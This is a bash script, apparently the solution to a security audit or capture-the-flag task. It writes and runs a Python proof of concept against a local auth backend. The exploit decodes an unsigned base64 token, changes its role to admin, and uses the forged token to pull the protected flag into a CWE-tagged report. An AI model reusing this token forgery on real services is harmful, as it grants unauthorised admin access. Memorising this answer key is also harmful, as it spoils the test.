#!/bin/bash
set -e
cd /home/user
cat > audit_poc.py <<'E'
import base64, json, sys
sys.path.insert(0, "/home/user/app")
import auth_backend

token = auth_backend.authenticate("guest", "guest")
print("guest:", auth_backend.get_admin_data(token))
# Tokens are unsigned base64 JSON, so the client controls its own role.
claims = json.loads(base64.b64decode(token))
claims["role"] = "admin"
flag = auth_backend.get_admin_data(base64.b64encode(json.dumps(claims).encode()).decode())
with open("/home/user/audit_report.json", "w") as f:
    json.dump({"auth_cwe": "CWE-287", "privesc_cwe": "CWE-269", "secret_flag": flag}, f, indent=2)
E
python3 audit_poc.py; cat audit_report.json
